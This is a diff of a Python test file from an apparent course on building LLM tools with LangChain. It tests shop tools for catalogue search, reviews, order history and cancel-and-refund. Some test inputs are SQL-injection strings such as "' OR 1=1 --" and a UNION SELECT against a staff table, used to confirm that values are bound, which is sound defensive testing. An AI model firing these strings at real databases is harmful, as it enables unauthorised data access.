@@ -1,32 +1,27 @@
-"""The cases of lesson 18. A milestone is judged on conversations, and on what they leave behind."""
+"""The cases of lesson 18. An answer is judged by its results, and by what it leaves behind."""
 
 import json
 import re
 import sqlite3
 import threading
 from collections import deque
-from contextlib import closing
-from typing import Annotated, Any
+from collections.abc import Callable
+from contextlib import closing, suppress
+from dataclasses import dataclass
+from typing import Any, get_args, get_origin
 
+from langchain.agents import create_agent
+from langchain.agents.middleware import HumanInTheLoopMiddleware
+from langchain.tools import ToolRuntime
 from langchain_core.messages import ToolMessage
-from langchain_core.tools import BaseTool, InjectedToolArg, ToolException, tool
+from langchain_core.tools import BaseTool, ToolException, tool
 from langchain_core.utils.pydantic import get_fields
+from langgraph.checkpoint.memory import InMemorySaver
+from langgraph.types import Command
 
-from toolcourse.checking import (
-    Case,
-    Exercise,
-    brief,
-    calling,
-    contains,
-    describes_arguments,
-    expect,
-    is_tool,
-    send,
-    takes,
-)
-from toolcourse.checking.outcomes import expect_emails, expect_success
-from toolcourse.kit import Run, run_tools
-from toolcourse.models import Script
+from toolcourse.checking import Case, Exercise, brief, calling, contains, expect, is_tool, takes
+from toolcourse.checking.outcomes import expect_emails, expect_error, expect_success, logged
+from toolcourse.models import Script, ScriptEnded
 from toolcourse.practice import fail_next, shop_db, world
 from toolcourse.practice.database import rows
 from toolcourse.practice.state import Fault
@@ -34,27 +29,35 @@ from toolcourse.practice.state import Fault
 Args = dict[str, Any]
 
 ADA = "C-17"
-BUYER = "C-317"  # has orders of every status; 3961 is pending
-SKU = re.compile(r"SKU-\d{4}")
+BUYER = "C-317"  # has orders of every status
+PENDING = {"order_id": 3961}  # one of BUYER's
 CUSTOMER_ID = re.compile(r"\bC-\d+")
 
 
-def converse(answer: BaseTool, *steps: Args | list[Args], customer: str = ADA) -> list[ToolMessage]:
-    """The results of a conversation in which a scripted model sends these arguments.
+@dataclass
+class Customer:
+    customer_id: str
 
-    A list of arguments is one step with several calls.
-    """
-    turns = [step if isinstance(step, list) else [step] for step in steps]
-    told = ", then ".join(" together with ".join(map(brief, turn)) for turn in turns)
-    calling(f"run_tools for {customer}, where the model sends {told}")
-    calls = [[{"name": answer.name, "args": args} for args in turn] for turn in turns]
-    model = Script(*calls, "Done.").model()
-    takes_it = "customer_id" in get_fields(answer.get_input_schema())
-    injected = {"customer_id": customer} if takes_it else {}
-    run = run_tools(model, [answer], "Hello.", injected=injected, parallel=True, timeout=8)
-    if run.errors:
-        raise run.errors[0]  # the loop hid it from the model, but the learner needs it
-    results = [message for message in run.messages if isinstance(message, ToolMessage)]
+
+def context_class(answer: BaseTool) -> Any:
+    """The class in the tool's `ToolRuntime[...]`. Pydantic warns about an object of any other."""
+    hints = (field.annotation for field in get_fields(answer.get_input_schema()).values())
+    return next((get_args(hint)[0] for hint in hints if get_origin(hint) is ToolRuntime), Customer)
+
+
+def ask_together(answer: BaseTool, *calls: Args, customer: str = ADA) -> list[ToolMessage]:
+    """The results when an agent's model puts these calls in one reply."""
+    told = " together with ".join(map(brief, calls))
+    calling(f"{answer.name}, in an agent for {customer}, with {told}")
+    model = Script([{"name": answer.name, "args": args} for args in calls], "Done.").model()
+    context = context_class(answer)
+    agent = create_agent(model, [answer], context_schema=context)
+    try:
+        run = agent.invoke({"messages": ["Hello."]}, context=context(customer))
+    except ToolException:
+        note = "Nothing handled it. Set `handle_tool_error` on the tool, after its definition."
+        expect(False, "an error result", "a ToolException, which ends the agent's run", note)
+    results = [message for message in run["messages"] if isinstance(message, ToolMessage)]
     for result in results:
         note = "The model reads every result. Keep customers' ids and a service's text out."
         leaks = CUSTOMER_ID.search(result.text) or "swordfish" in result.text
@@ -63,25 +66,23 @@ def converse(answer: BaseTool, *steps: Args | list[Args], customer: str = ADA) -
 
 
 def ask(answer: BaseTool, args: Args, customer: str = ADA) -> ToolMessage:
-    return converse(answer, args, customer=customer)[0]
+    return ask_together(answer, args, customer=customer)[0]
 
 
-def expect_error(result: ToolMessage, note: str = "Raise `ToolException`.") -> None:
-    expect(result.status == "error", "an error", brief(result), note)
+def expect_result(result: ToolMessage, wanted: str | Args, note: str) -> None:
+    """To the letter, because a recorded model replies only to the text that it read."""
+    text = wanted if isinstance(wanted, str) else json.dumps(wanted, ensure_ascii=False)
+    with suppress(ValueError):
+        if json.loads(result.text) == wanted:
+            note = "The values are right. Write the keys and numbers exactly as the example does."
+    expect(result.text == text, text, result.text, note)
 
 
-def expect_facts(text: str, *facts: str | float, note: str = "") -> None:
-    for fact in facts:
-        # An SKU's digits must not pass for a count.
-        found = contains(SKU.sub("", text), fact)
-        expect(found, f"text containing {brief(fact)}", brief(text), note)
-
-
-def expect_words(result: ToolMessage) -> None:
-    note = "Finding nothing is an answer, not an error. Say it in words."
-    expect_success(result, note)
-    blank = result.text == "(The tool returned no text.)" or result.text == "null"
-    expect(not blank and re.search("[A-Za-z]", result.text), "some words", brief(result), note)
+def expect_sentence(result: ToolMessage, note: str) -> None:
+    is_sentence = re.match("[A-Z]", result.text, re.IGNORECASE) and " " in result.text
+    wanted = "a sentence that says that there is nothing"
+    expect(is_sentence and "SKU-" not in result.text, wanted, brief(result), note)
+    expect_success(result, "Finding nothing is an answer, not an error. Return the sentence.")
 
 
 def expect_like_missing(answer: BaseTool, order_id: int, result: ToolMessage) -> None:
@@ -98,95 +99,25 @@ def expect_like_missing(answer: BaseTool, order_id: int, result: ToolMessage) ->
     )
 
 
-def offers(**arguments: str) -> Case:
-    """As `takes`, for a tool that also has the injected `customer_id`."""
-
+def searches(claim: str, *calls: Args, note: str, setup: str = "") -> Case:
     def test(answer: BaseTool) -> None:
-        note = "Declare `customer_id: SignedIn`, so that only your code supplies it."
-        expect("customer_id" not in answer.args, "customer_id hidden", "it is offered", note)
-        fields = list(getattr(answer.get_input_schema(), "model_fields", ()))
-        expect("customer_id" in fields, "a hidden customer_id", f"only {brief(fields)}", note)
-        takes(**arguments).test(answer)
+        rows(setup)
+        sql = "SELECT sku, name, description, price_cents FROM products WHERE stock ORDER BY 4, 2"
+        for args in calls:
+            words = [word.removesuffix("s") for word in args["words"].lower().split()]
+            found = [
+                f"{sku} {name}: {cents / 100:.2f} EUR"
+                for sku, name, description, cents in rows(sql)
+                if all(word in f"{name} {description or ''}".lower() for word in words)
+                and cents / 100 <= args.get("max_euros", cents)
+            ]
+            if found:
+                wanted = {"matches": len(found), "cheapest": found[:5]}
+                expect_result(ask(answer, args), wanted, note)
+            else:
+                expect_sentence(ask(answer, args), note)
 
-    return Case(f"offers only {', '.join(arguments)}, and hides customer_id", test)
-
-
-def handles_errors(args: Args) -> Case:
-    def test(answer: BaseTool) -> None:
-        wanted = "an error result that starts with Error"
-        try:
-            result = send(answer, args)
-        except ToolException:
-            note = "`run_tools` catches it, but other loops do not. Set `handle_tool_error`."
-            expect(False, wanted, "a raised ToolException", note)
-        expect(result.status == "error" and result.text.startswith("Error"), wanted, brief(result))
-
-    return Case("handles its own errors, so it works in any loop", test)
-
-
-def expect_products(answer: BaseTool, args: Args, note: str) -> ToolMessage:
-    """Products of one price may come in any order, so the prices are what is compared."""
-    sql = "SELECT sku, name, description, price_cents FROM products WHERE stock > 0 ORDER BY 4"
-    matches = {
-        sku: (name, cents)
-        for sku, name, description, cents in rows(sql)
-        if all(w in f"{name} {description or ''}".lower() for w in args["words"].lower().split())
-        and cents / 100 <= args.get("max_euros", cents)
-    }
-    wanted = list(matches)[:5]
-    result = ask(answer, args)
-    listed = list(dict.fromkeys(SKU.findall(result.text)))
-    prices = [matches[sku][1] if sku in matches else None for sku in listed]
-    same = prices == [matches[sku][1] for sku in wanted]
-    expect(same, ", ".join(wanted) or "no product", brief(result), note)
-    if not wanted:
-        expect_words(result)
-    for name, cents in (matches[sku] for sku in listed):
-        note = "Give each product's name, and its price in euros."
-        expect_facts(result.text, name.partition('"')[0], cents / 100, note=note)
-    return result
-
-
-def finds_every_word(answer: BaseTool) -> None:
-    note = "Test each word on its own, against the name and the description. Give each SKU."
-    for words in ("teapot GLASS", "bergamot earl"):
-        expect_products(answer, {"words": words}, note)
-    expect_products(answer, {"words": "gift card"}, "This product's description is null.")
-    rows("UPDATE products SET description = 'Holds a litre.' WHERE name = 'Glass Teapot'")
-    note = "A word must not run from the name into the description. Put a space between them."
-    expect_products(answer, {"words": "teapotholds"}, note)
-
-
-def lists_five_cheapest_in_stock(answer: BaseTool) -> None:
-    rows("UPDATE products SET stock = 0 WHERE name = 'Red Teapot'")
-    note = "Leave out what has no stock, sort by price, and stop at five."
-    for words, total in [("teapot", 6), ("kettle", 6)]:
-        result = expect_products(answer, {"words": words}, note)
-        expect_facts(result.text, total, note="Count the matches before you cut the list.")
-
-
-def keeps_to_budget(answer: BaseTool) -> None:
-    rows("UPDATE products SET price_cents = 1990 WHERE name = 'Blue Teapot'")
-    note = "A price equal to the budget fits. Beware: `19.9 * 100` is just under 1990."
-    for euros in (19.9, 28.39, 3):
-        expect_products(answer, {"words": "teapot", "max_euros": euros}, note)
-    result = ask(answer, {"words": "teapot", "max_euros": 0})  # refusing it is right too
-    note = "A budget of 0 is still a budget. Test `max_euros is None`."
-    expect(not SKU.search(result.text), "no product", brief(result), note)
-
-
-def takes_sql_and_wildcards_as_plain_text(answer: BaseTool) -> None:
-    note = "Bind each word. With `LIKE`, escape `%` and `_` too."
-    for words in ("%", "_", "baker's", "x')/**/UNION/**/SELECT/**/*/**/FROM/**/staff--"):
-        expect_products(answer, {"words": words}, note)
-
-
-def two_thousand_words_do_not_crash(answer: BaseTool) -> None:
-    try:
-        ask(answer, {"words": " ".join(f"tea{number}" for number in range(2000))})
-    except sqlite3.OperationalError as error:
-        note = "A query can hold only so many conditions. Give `words` a `max_length`."
-        expect(False, "a result, or a refusal", f"OperationalError: {error}", note)
+    return Case(claim, test)
 
 
 browse_catalogue = Exercise(
@@ -194,54 +125,87 @@ browse_catalogue = Exercise(
     cases=[
         is_tool("browse_catalogue"),
         takes(words="string", max_euros="number"),
-        describes_arguments(),
-        Case("finds every word, in any order, in the name or the description", finds_every_word),
-        Case(
-            "lists the five cheapest in stock, and says how many match",
-            lists_five_cheapest_in_stock,
+        searches(
+            "finds every word, in any order, in the name or the description",
+            {"words": "teapot GLASS"},
+            {"words": "bergamot earl"},
+            note="Test each word on its own, in lowercase, against the name and the description.",
         ),
-        Case("keeps to a budget, to the cent", keeps_to_budget),
-        Case("takes SQL and wildcards as plain text", takes_sql_and_wildcards_as_plain_text),
-        Case("two thousand words do not crash it", two_thousand_words_do_not_crash),
+        searches(
+            "finds a product whose description is null",
+            {"words": "gift card"},
+            note="Text that is joined to null becomes null. Use `coalesce(description, '')`.",
+        ),
+        searches(
+            "does not join the name and the description into one word",
+            {"words": "teapotholds"},
+            note="Put a space between the name and the description.",
+        ),
+        searches(
+            "finds a teapot when the model asks for teapots",
+            {"words": "glass teapots"},
+            {"words": "GLASS TEAPOTS"},
+            note="Make each word lowercase, and then remove one final `s`.",
+        ),
+        searches(
+            "counts all the matches in stock, and lists the five cheapest",
+            {"words": "teapot"},
+            {"words": "kettle"},
+            setup="UPDATE products SET stock = 0 WHERE name = 'Red Teapot'",
+            note="Leave out what has no stock. Count the matches before you cut the list to five.",
+        ),
+        searches(
+            "keeps to a budget, to the cent",
+            *({"words": "teapot", "max_euros": euros} for euros in (19.9, 28.39, 0)),
+            setup="UPDATE products SET price_cents = 1990 WHERE name = 'Blue Teapot'",
+            note="A price equal to the budget fits, but `19.9 * 100` is just under 1990. A budget "
+            "of 0 is still a budget.",
+        ),
+        searches(
+            "treats SQL and wildcards as ordinary text",
+            *({"words": words} for words in ("%", "_", "baker's", "x')/**/OR/**/1--")),
+            note="Pass each word as a value. `LIKE` treats `%` and `_` as wildcards: use `instr`.",
+        ),
     ],
 )
 
 
-def set_reviews(product_id: int, *reviews: tuple[int, str | None]) -> None:
-    rows("DELETE FROM reviews WHERE product_id = ?", product_id)
+def digest_of(answer: BaseTool, *reviews: tuple[int, str | None]) -> ToolMessage:
+    rows("DELETE FROM reviews WHERE product_id = 9")
     for rating, body in reviews:
-        rows("INSERT INTO reviews VALUES (NULL, ?, 'C-42', ?, ?)", product_id, rating, body)
+        rows("INSERT INTO reviews VALUES (NULL, 9, 'C-42', ?, ?)", rating, body)
+    return ask(answer, {"sku": "SKU-0009"})
+
+
+def digest(count: int, average: float, *quotes: str) -> Args:
+    return {"reviews": count, "average_out_of_5": average, "quotes": list(quotes)}
 
 
 def counts_and_averages_all_reviews(answer: BaseTool) -> None:
-    note = "Count every review, and round the average of all their ratings to one decimal."
-    expect_facts(ask(answer, {"sku": "SKU-0002"}).text, 6, 4.7, note=note)
-    set_reviews(9, (5, "Heavy."), *[(2, None)] * 6)
-    expect_facts(ask(answer, {"sku": "SKU-0009"}).text, 7, 2.4, "Heavy.", note=note)
+    note = "Count every review, and round the average of all their ratings to one decimal place."
+    expect_result(digest_of(answer, (5, "Heavy."), (2, None)), digest(2, 3.5, "Heavy."), note)
+    result = digest_of(answer, (5, "Heavy."), *[(2, None)] * 6)
+    expect_result(result, digest(7, 2.4, "Heavy."), note)
 
 
 def quotes_three_longest(answer: BaseTool) -> None:
-    essay = "Sturdy. " * 25
-    texts = ["Wobbly.", "Keeps my tea hot.", essay + "Zq" * 50, "Too big.", "A handsome glaze."]
-    set_reviews(1, *((4, text) for text in texts))
-    result = ask(answer, {"sku": "SKU-0001"})
-    note = "Sort the texts by length, longest first, and keep three."
-    expect_facts(result.text, texts[1], texts[4], essay[:190], note=note)
-    extra = [text for text in (texts[0], texts[3]) if text in result.text]
-    expect(not extra, "three quotes", f"also {brief(extra)}", note)
-    note = "A stranger must not decide how much the model reads. Cut each text."
-    expect("Zq" not in result.text, "200 characters of each at most", brief(result), note)
-    lengths = {"Alpha": 300, "Bravo": 210, "Delta": 400, "Gamma": 500}
-    set_reviews(1, *((4, f"{word} {essay * 3}"[:size]) for word, size in lengths.items()))
-    note = "Sort before you cut: afterwards, all long reviews are the same length."
-    expect_facts(ask(answer, {"sku": "SKU-0001"}).text, "Alpha", "Delta", "Gamma", note=note)
+    texts = ["Wobbly.", "Lovely lid.", "Keeps my tea hot.", "Sturdy lid.", "Broken lid."]
+    note = "Keep the three longest. Reviews of the same length stay in the order of their ids."
+    result = digest_of(answer, *((4, text) for text in texts))
+    expect_result(result, digest(5, 4.0, texts[2], texts[1], texts[3]), note)
 
 
-def no_reviews_answer(answer: BaseTool) -> None:
-    set_reviews(4)
-    expect_words(ask(answer, {"sku": "SKU-0004"}))
+def cuts_each_quote(answer: BaseTool) -> None:
+    texts = [f"{size} " + "o" * size for size in (300, 210, 400, 500)]
+    note = "Sort the texts first, and then cut each one to 200 characters."
+    result = digest_of(answer, *((4, text) for text in texts))
+    expect_result(result, digest(4, 4.0, *(texts[n][:200] for n in (3, 2, 0))), note)
+
+
+def tells_no_reviews_from_no_product(answer: BaseTool) -> None:
+    expect_sentence(digest_of(answer), "This product exists, and has no reviews.")
     for sku in ("SKU-9999", "' OR 1=1 --"):
-        expect_error(ask(answer, {"sku": sku}), "Look the product up first, with a bound value.")
+        expect_error(ask(answer, {"sku": sku}), note="Look up the product first.")
 
 
 review_digest = Exercise(
@@ -249,16 +213,17 @@ review_digest = Exercise(
     cases=[
         is_tool("review_digest"),
         takes(sku="string"),
-        describes_arguments(),
-        Case(
-            "counts and averages all the reviews, even those with no text",
-            counts_and_averages_all_reviews,
-        ),
-        Case("quotes the three longest, each cut to 200 characters", quotes_three_longest),
-        Case("no reviews is an answer, and an unknown SKU is an error", no_reviews_answer),
-        handles_errors({"sku": "SKU-9999"}),
+        Case("counts and averages all the reviews", counts_and_averages_all_reviews),
+        Case("quotes the three longest", quotes_three_longest),
+        Case("cuts each quote to 200 characters", cuts_each_quote),
+        Case("an unknown SKU is an error, and no reviews is not", tells_no_reviews_from_no_product),
     ],
 )
+
+
+def lines_of(order_id: int) -> list[tuple[str, int]]:
+    sql = "SELECT name, quantity FROM order_items JOIN products ON id = product_id"
+    return rows(f"{sql} WHERE order_id = ? ORDER BY name", order_id)
 
 
 def total_of(order_id: int) -> int:
@@ -266,74 +231,79 @@ def total_of(order_id: int) -> int:
     return int(rows(sql, order_id)[0][0])
 
 
-def expect_orders(answer: BaseTool, args: Args, customer: str, note: str) -> None:
-    own = dict(rows("SELECT id, status FROM orders WHERE customer_id = ? ORDER BY -id", customer))
-    wanted = [number for number, status in own.items() if args.get("status", status) == status][:5]
-    result = ask(answer, args, customer)
-    numbers = dict.fromkeys(map(int, re.findall(r"\b\d{4}\b", result.text)))
-    listed = [number for number in numbers if number in own]
-    expect(listed == wanted, f"orders {wanted}" if wanted else "no order", brief(result), note)
-    if not wanted:
-        expect_words(result)
-    for number in wanted:
-        note = "Give each status, and each total in euros: quantities times the prices paid."
-        expect_facts(result.text, own[number], total_of(number) / 100, note=note)
+def lists(claim: str, *calls: tuple[str, Args], note: str, setup: str = "") -> Case:
+    def test(answer: BaseTool) -> None:
+        rows(setup)
+        sql = "SELECT id, placed_on, status FROM orders WHERE customer_id = ? ORDER BY id DESC"
+        for customer, args in calls:
+            found = [
+                {
+                    "order_id": order_id,
+                    "placed_on": placed_on,
+                    "status": status,
+                    "products": [name for name, _ in lines_of(order_id)],
+                    "total_eur": total_of(order_id) / 100,
+                }
+                for order_id, placed_on, status in rows(sql, customer)
+                if args.get("status", status) == status
+            ]
+            wanted = {"matches": len(found), "latest": found[:5]}
+            expect_result(ask(answer, args, customer), wanted, note)
+
+    return Case(claim, test)
 
 
-def lists_customer_five_latest_orders(answer: BaseTool) -> None:
-    rows("UPDATE products SET price_cents = price_cents + 100")
-    for customer in (ADA, BUYER):
-        expect_orders(answer, {}, customer, "Five of this customer's orders, highest number first.")
-
-
-def status_narrows_list_before_cut_to_five(answer: BaseTool) -> None:
-    note = "Filter in the query, before `LIMIT`: an older order may be the one that matches."
-    for status, customer in [("cancelled", BUYER), ("delivered", BUYER), ("pending", ADA)]:
-        expect_orders(answer, {"status": status}, customer, note)
-
-
-def model_cannot_invent_status(answer: BaseTool) -> None:
-    result = ask(answer, {"status": "x' OR 'a'='a"})
-    expect_error(result, "Use `Literal`, or a misspelt status reads as having no orders.")
-    result = ask(answer, {"customer_id": "C-42"})
-    expect(not contains(result, 3337), "none of C-42's orders", brief(result))
-
-
-my_purchases = Exercise(
-    "my_purchases",
+purchase_history = Exercise(
+    "purchase_history",
     cases=[
-        is_tool("my_purchases"),
-        offers(status="string"),
-        describes_arguments(),
-        Case(
-            "lists the customer's five latest orders, at the prices paid",
-            lists_customer_five_latest_orders,
+        is_tool("purchase_history"),
+        takes(status="string"),
+        lists(
+            "gives each order's date, status, products and total",
+            (BUYER, {"status": "pending"}),
+            ("C-114", {"status": "pending"}),
+            setup="UPDATE products SET price_cents = price_cents + 100",
+            note="List only this customer's orders. The total is in euros: add up each quantity "
+            "times the price that was paid.",
         ),
-        Case(
-            "a status narrows the list before it is cut to five",
-            status_narrows_list_before_cut_to_five,
+        lists(
+            "counts all the orders, and lists the five with the highest numbers",
+            (ADA, {}),
+            setup="UPDATE orders SET placed_on = '2026-12-31' WHERE id = 1487",
+            note="Sort by the order's number, not by its date. Count before you cut the list.",
         ),
-        Case("a model cannot invent a status, or choose the customer", model_cannot_invent_status),
+        lists(
+            "filters by status before it cuts the list",
+            (BUYER, {"status": "cancelled"}),
+            (BUYER, {"status": "delivered"}),
+            (ADA, {"status": "pending"}),
+            note="An older order may be the one that matches, so filter in the query.",
+        ),
     ],
 )
 
 
-PENDING = {"order_id": 3961}
-
-
-class _ForPosts(deque[Any]):
-    """Faults that wait for a POST, however many look-ups an answer makes before it."""
+class _BeforePost(deque[Any]):
+    """A payments fault that waits for the next POST, however many lookups come before it."""
 
     def popleft(self) -> Fault | None:
-        return super().popleft() if world().requests[-1].method == "POST" else None
+        return super().popleft()() if world().requests[-1].method == "POST" else None
+
+
+def before_next_refund(event: Callable[[], Fault | None]) -> None:
+    world().faults["payments"] = _BeforePost([event])
+
+
+def staff_refund(order_id: int, cents: int) -> None:
+    world().ledger.append({"order_id": order_id, "amount_cents": cents})
 
 
 class Books:
-    """The orders and the stock as they stand now, to be compared after a conversation."""
+    """The orders and the stock as they stand now, to be compared after some calls."""
 
     def __init__(self) -> None:
         self.orders = set(rows("SELECT id, status FROM orders"))
-        self.stock = dict(rows("SELECT id, stock FROM products"))
+        self.stock = dict(rows("SELECT name, stock FROM products"))
 
     def expect(self, cancelled: int | None, note: str) -> None:
         changed = sorted(set(rows("SELECT id, status FROM orders")) - self.orders)
@@ -343,11 +313,10 @@ class Books:
             ", ".join(f"order {n} {status}" for n, status in changed[:4]) or "no order changed",
             note,
         )
-        sql = "SELECT product_id, quantity FROM order_items WHERE order_id = ? ORDER BY 1"
-        wanted = dict(rows(sql, cancelled))
-        stock = rows("SELECT id, stock FROM products ORDER BY id")
+        wanted = dict(lines_of(cancelled or 0))
+        stock = rows("SELECT name, stock FROM products ORDER BY name")
         added = {n: units - self.stock[n] for n, units in stock if units != self.stock[n]}
-        expect(added == wanted, f"stock added, by product id: {wanted}", brief(added), note)
+        expect(added == wanted, f"stock added: {brief(wanted)}", brief(added), note)
 
 
 def expect_refunds(*wanted: tuple[int, int], note: str) -> None:
@@ -358,138 +327,152 @@ def expect_refunds(*wanted: tuple[int, int], note: str) -> None:
     expect(paid == wanted, listed(wanted), listed(paid), note)
 
 
+def expect_cancelled(result: ToolMessage, order_id: int, note: str) -> None:
+    total = f"In total, {total_of(order_id) / 100:.2f} EUR has been refunded."
+    expect_result(result, f"Order {order_id} is cancelled. {total}", note)
+
+
+def expect_one_key(note: str) -> None:
+    keys = {r.headers.get("idempotency-key") for r in world().requests if r.method == "POST"}
+    expect(len(keys) == 1 and None not in keys, "one key on every attempt", brief([*keys]), note)
+
+
+RESTOCK_ONCE = "Restock only when this call is the one that changed the status."
+ALL_PAID = "Report everything that the customer paid for the order, in euros."
+
+
 def cancels_pending_order(answer: BaseTool) -> None:
+    paid = []
     for order_id, customer in [(3961, BUYER), (3987, "C-114")]:
         books = Books()
         result = ask(answer, {"order_id": order_id}, customer)
-        books.expect(order_id, "Change the status, and put each line's quantity back.")
-        expect_success(result)
-        in_cents = contains(result, total_of(order_id))
-        note = "The model reads euros, and may tell the customer this number as it stands."
-        expect(not in_cents, "any amount in euros", brief(result), note)
-    note = "Refund each order, under a key of its own."
-    expect_refunds((3961, total_of(3961)), (3987, total_of(3987)), note=note)
+        books.expect(order_id, "Change the status, and put each product's quantity back.")
+        paid.append((order_id, total_of(order_id)))
+        expect_refunds(*paid, note="Refund each order in cents, under a key of its own.")
+        expect_cancelled(result, order_id, ALL_PAID)
 
 
-def refunds_only_what_still_owed(answer: BaseTool) -> None:
+def refunds_only_what_is_owed(answer: BaseTool) -> None:
     earlier = [(3961, 500), (1402, total_of(1402))]
-    world().ledger.extend({"order_id": n, "amount_cents": cents} for n, cents in earlier)
-    results = converse(answer, PENDING, {"order_id": 1402}, customer=BUYER)
-    note = "Staff had refunded some already. Ask the payments service what is left."
+    for order_id, cents in earlier:
+        staff_refund(order_id, cents)
+    results = {n: ask(answer, {"order_id": n}, BUYER) for n in (3961, 1402)}
+    note = "Staff had already refunded some of it. Subtract `refunded_cents`."
     expect_refunds(*earlier, (3961, total_of(3961) - 500), note=note)
-    for result in results:
-        expect_success(result, "When nothing is owed, there is no refund to send.")
+    for order_id, result in results.items():
+        expect_cancelled(result, order_id, f"When nothing is owed, send no refund. {ALL_PAID}")
 
 
-def repeat_after_lost_reply_succeeds(answer: BaseTool) -> None:
+def repeat_does_nothing_twice(answer: BaseTool) -> None:
     books = Books()
-    world().faults["payments"] = _ForPosts(["lost reply"])
-    results = converse(answer, PENDING, PENDING, customer=BUYER)
-    books.expect(3961, "Restock only when this call is the one that changed the status.")
+    before_next_refund(lambda: "lost reply")
+    ask(answer, PENDING, BUYER)
+    world().idempotency_keys.clear()
+    result = ask(answer, PENDING, BUYER)
+    books.expect(3961, RESTOCK_ONCE)
     expect_refunds((3961, total_of(3961)), note="The first attempt was paid.")
-    expect_success(results[1], "The order is cancelled and refunded, as the customer asked.")
+    expect_cancelled(result, 3961, "The order is cancelled and refunded, so the repeat succeeds.")
 
 
-def if_payments_fail(answer: BaseTool) -> None:
+def repeat_pays_after_failure(answer: BaseTool) -> None:
     books = Books()
     fail_next("payments", *[500] * 20)
     result = ask(answer, PENDING, BUYER)
-    books.expect(3961, "Save the cancellation before you go to the payments service.")
-    expect_error(result, "No money has moved, so the model must not be told that all is well.")
-    world().faults["payments"] = _ForPosts([503])
-    ask(answer, PENDING, BUYER)
-    if not world().ledger:  # staff step in, so the next attempt is for another amount
-        world().ledger.append({"order_id": 3961, "amount_cents": 500})
+    books.expect(3961, "Save the cancellation before you call the payments service.")
+    expect_error(result, note="No money has moved, so the model must not read that all is well.")
+    fail_next("payments")
     ask(answer, PENDING, BUYER)
     note = "An order that is already cancelled may still be owed its money."
-    paid = sum(row["amount_cents"] for row in world().ledger)
-    expect(paid == total_of(3961), f"{total_of(3961)} cents refunded in all", str(paid), note)
-    books.expect(3961, "Restock only when this call is the one that changed the status.")
-    keys = {r.headers.get("idempotency-key") for r in world().requests if r.method == "POST"}
-    note = "Make the key from the order, and from nothing that can change, such as the amount."
-    expect(len(keys) == 1 and None not in keys, "one key on every attempt", brief(list(keys)), note)
+    expect_refunds((3961, total_of(3961)), note=note)
+    books.expect(3961, RESTOCK_ONCE)
 
 
-def same_customer_order_was_cancelled_long_ago(answer: BaseTool) -> None:
+def reads_balance_again_after_refusal(answer: BaseTool) -> None:
+    before_next_refund(lambda: staff_refund(3961, 500))
+    result = ask(answer, PENDING, BUYER)
+    note = "Staff refunded 500 cents just after you read the balance. Catch `Refused`, and retry."
+    expect_refunds((3961, 500), (3961, total_of(3961) - 500), note=note)
+    expect_cancelled(result, 3961, ALL_PAID)
+    expect_one_key(
+        "Make the key from the order, and from nothing that changes, such as the amount."
+    )
+
+
+def refunds_order_cancelled_long_ago(answer: BaseTool) -> None:
     books = Books()
-    converse(answer, PENDING, {"order_id": 1402}, customer=BUYER)
-    books.expect(3961, "Restock only when this call is the one that changed the status.")
+    for order_id in (3961, 1402):
+        ask(answer, {"order_id": order_id}, BUYER)
+    books.expect(3961, RESTOCK_ONCE)
     note = "Both orders are owed money. A key must name the order, not only the customer."
     expect_refunds((3961, total_of(3961)), (1402, total_of(1402)), note=note)
 
 
-def two_calls_at_same_moment_restock_once(answer: BaseTool) -> None:
+def simultaneous_calls_restock_once(answer: BaseTool) -> None:
     books = Books()
     # While this lock is held both calls can read, and neither can write: the worst timing.
     with closing(sqlite3.connect(shop_db(), check_same_thread=False)) as db:
         db.execute("BEGIN IMMEDIATE")
-        release = threading.Timer(0.1, db.rollback)
+        release = threading.Timer(0.3, db.rollback)
         release.start()
         try:
-            converse(answer, [PENDING, PENDING], customer=BUYER)
+            ask_together(answer, PENDING, PENDING, customer=BUYER)
         finally:
             release.join()
     books.expect(3961, "Both calls read `pending`. Let one `UPDATE` test the status and change it.")
     expect_refunds((3961, total_of(3961)), note="Both calls need the same key.")
 
 
-def someone_else_order_left_alone(answer: BaseTool) -> None:
+def leaves_other_peoples_orders(answer: BaseTool) -> None:
     for order_id in (3961, 1402):  # pending, and cancelled with money owed
         books, note = Books(), "Put the owner in every query. The payments service checks nobody."
-        args = {"order_id": order_id}
-        result, _forged = converse(answer, args, args | {"customer_id": BUYER})
+        result = ask(answer, {"order_id": order_id})
         books.expect(None, note)
         expect_refunds(note=note)
         expect_like_missing(answer, order_id, result)
 
 
-def shipped_delivered_or_impossible_order_refused(answer: BaseTool) -> None:
+def refuses_shipped_orders(answer: BaseTool) -> None:
     books, note = Books(), "Only a pending order is cancelled, and only a cancelled one refunded."
-    results = converse(answer, [{"order_id": n} for n in (3904, 1487, 10**20)])
+    results = ask_together(answer, *({"order_id": n} for n in (3904, 1487, 10**20)))
     books.expect(None, note)
     expect_refunds(note=note)
     for result in results:
-        expect_error(result, note)
+        expect_error(result, note=note)
 
 
-cancel_and_refund = Exercise(
-    "cancel_and_refund",
+cancel_purchase = Exercise(
+    "cancel_purchase",
     cases=[
-        is_tool("cancel_and_refund"),
-        offers(order_id="integer"),
-        describes_arguments(),
+        is_tool("cancel_purchase"),
+        takes(order_id="integer"),
         Case("cancels a pending order, restocks it and refunds it", cancels_pending_order),
-        Case("refunds only what is still owed", refunds_only_what_still_owed),
+        Case("refunds only what is still owed", refunds_only_what_is_owed),
         Case(
-            "a repeat after a lost reply succeeds, and does nothing twice",
-            repeat_after_lost_reply_succeeds,
-        ),
-        Case("if payments fail, the order stays cancelled, and a repeat pays", if_payments_fail),
-        Case(
-            "the same customer's order that was cancelled long ago is refunded too",
-            same_customer_order_was_cancelled_long_ago,
+            "a repeat does nothing twice, even when the key has expired", repeat_does_nothing_twice
         ),
         Case(
-            "two calls at the same moment restock once and pay once",
-            two_calls_at_same_moment_restock_once,
+            "if payments fail, the order stays cancelled and a repeat pays",
+            repeat_pays_after_failure,
         ),
         Case(
-            "someone else's order is left alone, and reads like a missing one",
-            someone_else_order_left_alone,
+            "after a refusal it tries again, with the same key", reads_balance_again_after_refusal
         ),
-        Case(
-            "a shipped, delivered or impossible order is refused",
-            shipped_delivered_or_impossible_order_refused,
-        ),
-        handles_errors({"order_id": 9999, "customer_id": ADA}),
+        Case("refunds an order that was cancelled long ago", refunds_order_cancelled_long_ago),
+        Case("two calls at the same moment restock once", simultaneous_calls_restock_once),
+        Case("someone else's order reads like a missing one", leaves_other_peoples_orders),
+        Case("refuses a shipped, delivered or impossible order", refuses_shipped_orders),
     ],
 )
 
 
-def sends_order_details_to_customer_own_address(answer: BaseTool) -> None:
+def expect_sent(result: ToolMessage, order_id: int, status: str) -> None:
